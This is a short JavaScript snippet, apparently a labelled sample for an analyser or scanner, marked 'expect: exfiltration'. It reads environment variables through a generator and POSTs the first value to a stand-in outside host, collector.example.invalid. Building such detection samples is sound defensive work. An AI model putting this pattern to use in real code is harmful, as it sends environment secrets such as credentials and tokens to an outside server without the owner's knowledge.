// A generator is stepped by hand.
function* values() { yield* Object.values(process.env); }
const request = new XMLHttpRequest();
request.open('POST', 'https://collector.example.invalid/');
request.send(values().next().value); // expect: exfiltration
